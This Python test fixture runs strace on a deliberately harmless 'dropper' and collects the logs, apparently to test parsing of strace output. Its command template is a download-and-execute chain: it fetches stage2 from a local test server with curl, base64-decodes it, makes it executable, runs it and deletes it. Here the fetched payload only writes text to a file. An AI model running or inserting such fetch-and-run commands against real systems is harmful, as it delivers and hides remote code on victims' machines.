"""Real logs of strace, of a harmless dropper."""

import base64
import shutil
import subprocess

from incidents import ENV, Site

# Every byte value, and what could be taken for strace's own syntax.
PAYLOAD = b'#!/bin/sh\necho "ran) = 5 <unfinished ...>" > note\nexit 0\n' + bytes(range(256)) + b'\\", 3) = 3\n'
SCRIPT = "curl -s {url}/stage2 | base64 -d > payload; chmod +x payload; ./payload; echo done; rm payload"


def run_strace(work, options, script, log=None):
    """Without `log`, strace writes to the standard error, which the program's output shares. Returns that."""
    words = ["strace", *options.split(), *(["-o", log] if log else []), "sh", "-c", script]
    pipes = {"stdin": subprocess.DEVNULL, "stdout": subprocess.PIPE, "stderr": subprocess.STDOUT}
    return subprocess.run(words, cwd=work, env=ENV, timeout=60, check=True, **pipes).stdout


class Dropper:
    def __init__(self, folder, options, to_stderr=False):
        self.work, logs = folder / "work", folder / "logs"
        self.work.mkdir()
        logs.mkdir()
        with Site({"/stage2": base64.b64encode(PAYLOAD)}) as self.site:
            output = run_strace(
                self.work, options, SCRIPT.format(url=self.site.url), None if to_stderr else logs / "log"
            )
        if to_stderr:
            (logs / "log").write_bytes(output)
        self.logs, self.trace = sorted(logs.iterdir()), folder / "log.c2sr"
        shutil.rmtree(self.work)
